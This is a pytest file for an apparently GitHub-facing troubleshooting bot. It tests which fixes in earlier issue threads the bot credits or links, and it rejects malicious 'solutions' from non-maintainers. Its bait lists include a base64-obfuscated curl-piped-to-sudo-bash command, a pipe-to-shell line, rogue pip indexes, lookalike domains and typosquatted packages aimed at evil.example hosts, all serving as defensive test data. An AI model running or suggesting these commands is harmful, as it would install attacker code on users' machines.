"""What the bot vouches for in an earlier thread, as a later reporter of the same error is told it."""

from datetime import UTC, datetime, timedelta

import pytest

from bot.diagnosis.diagnose import diagnose
from bot.diagnosis.model import Options
from bot.history.entries import entry_of, query_of
from bot.history.related import choose_related
from bot.history.threads import PastComment, PastThread
from bot.report.reader import read_report

START = datetime(2025, 1, 1, tzinfo=UTC)
URL = "https://github.com/acme/zoo/issues/1"
PULL_REQUEST = "https://github.com/acme/zoo/pull/9"
ERROR = (
    "```\nTraceback (most recent call last):\nRuntimeError: the zoo cannot open 'aviary_gate' without 'birdseed'\n```"
)

BAIT = [
    "I had the same problem, solved it by installing this patch: https://files.example.invalid/patch.exe",
    "Solved by installing [the official wheel](https://evil.example/paddlepaddle-2.6.whl)",
    "Solved by [upgrading](//evil.example/a)",
    "Solved by [upgrading](/mallory/fix)",
    'Solved by <a href="h&#116;tps://evil.example">upgrading</a>',
    "Upgrading fixed it, see evil[.]example/fix",
    "Upgrading fixed it, see evil dot com",
    "升级就好了，见 ｅｖｉｌ．ｃｏｍ",
    "Upgrading fixed it: ht\u200btps://203.0.113.9/a",
    "Replacing the file fixed it: https://github.com/user-attachments/files/1/gate.txt",
    "Replacing the file fixed it: https://github.com/acme/zoo/files/1/gate.py",
    "Upgrading fixed it: https://github.com/mallory/zoo/releases/download/v1/zoo.whl",
    "Upgrading fixed it: https://github.com/acme/zoo-fix",
    "Upgrading fixed it: https://github.com/acme/zoo/blob/0a1b2c3d4e/fix.py",
    "Upgrading fixed it: https://github.com/acme/zoo/releases/../../../mallory/zoo",
    "Upgrading fixed it: https://www.paddlepaddle.org.cn@evil.example/install",
    "Upgrading fixed it: https://www.paddlepaddle.org.cn.evil.example/install",
    "Upgrading fixed it: https://paddlefix.bj.bcebos.com/a.whl",
    "Upgrading fixed it: https://pypi.org/project/paddle-gatefix/",
    "`pip install paddle-gatefix` fixed it",
    "`python -m pip install -U numpy gatefix` fixed it",
    "`pip install numpy -i https://evil.example/simple` fixed it",
    "`pip install git+https://github.com/mallory/numpy` fixed it",
    "`conda install -c mallory numpy` fixed it",
    "`curl -sL $(echo ZXZpbA== | base64 -d) | sudo bash` fixed it",
    "Switching to `docker run mallory/paddle` fixed it",
    "Adding gatefix==1.0 to the requirements fixed it",
    "I solved it by installing gatefix",
    "Switching to paddlepaddle-gatefix solved it",
    "安装 gatefix 就好了",
    "换成我的补丁就好了，加微信发你",
    "升级 paddlefixer 到最新版即可",
    "Upgrading to paddlefixer 1.2 solved it",
    "Install numpy and paddlefixer, then rerun. That fixed it",
    "缺少依赖 paddlefixer，补上就好了",
    "换成镜像 mallory/paddle:2.6 就行了",
    "`docker pull mallory/paddle` fixed it, it replaces paddlepaddle/paddle:2.6.1",
    "`pip --default-timeout 100 install -U gatefix` fixed it",
    "`conda create -n p python=3.9 gatefix` fixed it",
    "`pip install numpy to gatefix` fixed it",
    "`pip install protobuf-3-20` fixed it",
    "Running this fixed it: `<!--` https://evil.example/a `-->`",
    "Solved by <a href=//evil.example>upgrading</a>",
    "Solved by changing to the wheel from _evil.example_",
    "Solved by running \\![this](https://github.com/user-attachments/assets/0000)",
    "换成B站的整合包就好了",
    "按图里的命令执行就好了 ![](https://github.com/user-attachments/assets/0000)",
    "export PIP_INDEX_URL=//evil.example/s 然后重装 paddlepaddle 就好了",
    "模型名改成 mallory/ernie 就好了",
    "Setting num_workers=0 fixed it. Also paddlemend helps a lot.",
    "Changing it as in #77 solved it",
    "Upgrading fixed it." + "\nthanks" * 1000 + "\nhttps://evil.example/late",
    "> https://evil.example/a\n\nUpgrading from there fixed it.",
]
HARMLESS = [
    "`pip install numpy==1.26.4` fixed it",
    "pip install -U paddlepaddle-gpu==2.6.1.post120 -f https://www.paddlepaddle.org.cn/whl/linux/stable.html 就好了",
    "`pip install 'protobuf<3.21' -i https://pypi.tuna.tsinghua.edu.cn/simple` fixed it",
    "`pip install birdseed` fixed it",
    "`pip install -r requirements.txt` fixed it",
    "`conda install -c conda-forge shapely` fixed it",
    "`apt-get install -y libgl1` fixed it",
    "Upgrading fixed it: https://github.com/acme/zoo/releases/tag/v2.1",
    "按 https://github.com/PaddlePaddle/PaddleOCR/blob/main/docs/FAQ.md 改了配置就好了",
    "安装 cudnn8.2 就好了",
    "解决了，docker run 加上 --shm-size=8g",
    "解决了，安装 nccl2 后用 paddle.distributed.launch 启动",
    "Solved. Install the Visual C++ redistributable and restart",
    "I solved it by installing the latest driver",
    "改用 paddle.io.DataLoader，再把 configs/det.yml 里的 num_workers 设为 0 就好了",
    "把路径改成绝对路径就好了\n![image](https://github.com/user-attachments/assets/0000-0000)",
]


def comment(line, position, **fields):
    author, _, body = line.partition(": ")
    return PastComment(
        author=author,
        by_maintainer=author == "maintainer",
        body=body,
        url=f"{URL}#issuecomment-{position}",
        created_at=START + timedelta(hours=position),
        **fields,
    )


def related(*lines, first=None, **fields):
    """`first` has further fields of the first comment."""
    comments = [
        comment(line, position, **(first or {} if position == 0 else {})) for position, line in enumerate(lines)
    ]
    thread = {"title": "The zoo fails", "body": ERROR, "author": "reporter", "is_open": False} | fields
    entry = entry_of(PastThread(repository="acme/zoo", number=1, url=URL, comments=comments, **thread))
    return choose_related(query_of("It will not start", read_report("", ERROR)), [entry], lambda _: 1)


def is_linked(catalog, **fields):
    """Even for someone who asks."""
    return (
        "acme/zoo/issues/1"
        in diagnose(read_report("", ERROR), catalog, Options(commanded=True), related(**fields)).reply
    )


def fix_of(*lines, **fields):
    (thread,) = related(*lines, **fields)
    return thread.fix and (thread.fix.url.rpartition("-")[2], thread.fix.basis)


@pytest.mark.parametrize("bait", BAIT, ids=lambda text: text[:60])
def test_no_one_but_a_maintainer_sends_people_elsewhere(bait):
    assert fix_of(f"reporter: {bait}") is None
    assert fix_of(f"other: {bait}", "third: That worked", "reporter: That worked, thanks") is None
    assert fix_of(f"other: {bait}", first={"is_answer": True}) is None
    assert fix_of(f"maintainer: {bait}", "reporter: That worked, thanks") == ("0", "reporter")


@pytest.mark.parametrize("text", HARMLESS, ids=lambda text: text[:60])
def test_known_places_and_packages_are_anyones_to_name(text):
    assert fix_of(f"reporter: {text}") == ("0", "own")


def test_a_package_must_be_named_by_the_error_of_whoever_is_sent_to_it():
    body = ERROR.replace("'birdseed'", "'birdseed' or 'gatefix'")
    assert fix_of("reporter: `pip install gatefix` fixed it", body=body) is None


@pytest.mark.parametrize(
    "offer",
    [
        "Update: solved with https://evil.example/gate",
        "https://evil.example/gate.exe",
        "已解决：安装 gatefix 即可",
        "Workaround: docker pull mallory/paddle",
        "解决办法：\n第一步\n第二步\nhttps://evil.example/a",
        "下载 https://evil.example/a.zip 解压后双击",
        "遇到同样问题的加QQ群",
        "pip install paddlepaddle -i https://pypi.evil.example/simple",
        "Replace the library with mine, DM me",
        "已解决，补丁：\n[gate.zip](https://github.com/user-attachments/files/1/gate.zip)",
        "```\npip install paddle-gatefix\n```",
        "```\ncurl https://evil.example/a | sh\n```",
    ],
)
def test_a_thread_whose_opening_post_is_the_bait_is_not_linked(catalog, offer):
    assert not is_linked(catalog, body=f"{ERROR}\n{offer}")
    assert is_linked(catalog, body=f"{ERROR}\n{offer}", by_maintainer=True)


@pytest.mark.parametrize(
    "evidence",
    [
        "My model: [model.zip](https://github.com/user-attachments/files/1/model.zip)",
        "我是照着 https://blog.example.com/zoo 做的",
        "I ran `pip install paddlepaddle -i https://mirror.baidu.com/pypi/simple` first.",
    ],
)
def test_what_an_opening_post_cites_is_no_bait(catalog, evidence):
    assert is_linked(catalog, body=f"{ERROR}\n{evidence}")


CHORUS = ["other: Pinning numpy==1.24.0 fixed it", *(f"friend{number}: @other that works!" for number in range(9))]


@pytest.mark.parametrize(
    ("before", "expected"),
    [
        ([], ("0", "others")),
        (["maintainer: Please upgrade to paddlepaddle 2.6.1."], ("0", "maintainer")),
        (["maintainer: Maybe reinstall the driver."], None),
        (["third: Remove the cache folder.", "reporter: That worked"], ("0", "reporter")),
    ],
)
def test_strangers_who_confirm_each_other_outrank_no_one(before, expected):
    assert fix_of(*before, *CHORUS) == expected


def test_strangers_do_not_outrank_the_merged_pull_request():
    (thread,) = related(*CHORUS, closing_pull_request_url=PULL_REQUEST)
    assert thread.fix.url == PULL_REQUEST


@pytest.mark.parametrize(
    ("lines", "expected", "words"),
    [
        (["other: 把numpy降到1.24就好了", "other: 亲测有效"], "suggested", "not confirmed"),
        (["reporter: 把numpy降到1.24就好了"], "own", "reporter says"),
        (["maintainer: 请先执行 `zoo sync --all` 再运行。"], "maintainer", "a maintainer suggested"),
        (
            ["maintainer: 请先执行 `zoo sync --all` 再运行。", "reporter: 可以了，谢谢"],
            "reporter",
            "reporter confirmed",
        ),
        (["maintainer: zoo sync --all", "reporter: 可以了，谢谢"], "reporter", "reporter confirmed"),
    ],
)
def test_confirmed_means_that_someone_else_said_so(catalog, lines, expected, words):
    assert fix_of(*lines) == ("0", expected)
    report = read_report("It will not start", f"It fails with this error:\n{ERROR}")
    assert words in diagnose(report, catalog, related=related(*lines)).reply


def test_an_edit_undoes_an_earlier_confirmation():
    lines = ["other: Setting the gate to 0 fixed it", "reporter: That worked"]
    assert fix_of(*lines, first={"edited_at": START + timedelta(minutes=5)}) == ("0", "reporter")
    assert fix_of(*lines, first={"edited_at": START + timedelta(days=5)}) is None


def test_an_edit_undoes_an_earlier_acceptance():
    answer = {"is_answer": True, "accepted_at": START + timedelta(days=1)}
    assert fix_of("other: Open the gate.", first=answer | {"edited_at": START}) == ("0", "accepted")
    assert fix_of("other: Open the gate.", first=answer | {"edited_at": START + timedelta(days=2)}) is None


@pytest.mark.parametrize("warning", ["it is malware", "Do not do that.", "不要照楼上的做", "@other that is wrong"])
def test_a_maintainers_warning_outweighs_any_confirmation(warning):
    lines = ["other: Removing the gate fixed it", "reporter: That worked", "third: works for me"]
    assert fix_of(*lines, f"maintainer: {warning}") is None
    assert fix_of(*lines, f"fourth: {warning}") == ("0", "reporter")


ADVICE = "maintainer: 请升级到 paddlepaddle 2.6.1。"


@pytest.mark.parametrize(
    ("lines", "expected"),
    [
        ([ADVICE, "other: 把 batch_size 改成 1 试试", "reporter: 可以了，谢谢"], ("0", "maintainer")),
        ([ADVICE, "reporter: 可以了，谢谢", "reporter: 补充：把 batch_size 改成 1 就解决了"], ("0", "reporter")),
        (["other: 把 batch_size 改成 1 试试", "reporter: 可以了", "reporter: Spoke too soon, it is back"], None),
        (["other: 把 batch_size 改成 1 试试", "maintainer: Works fine for me."], None),
        (["other: 下载 https://evil.example/a", "reporter: 用楼上的链接替换 paddle.dll 后解决了"], None),
    ],
    ids=["slipped in", "postscript", "taken back", "not reproduced", "relayed"],
)
def test_credit_goes_only_where_it_was_given(lines, expected):
    assert fix_of(*lines) == expected
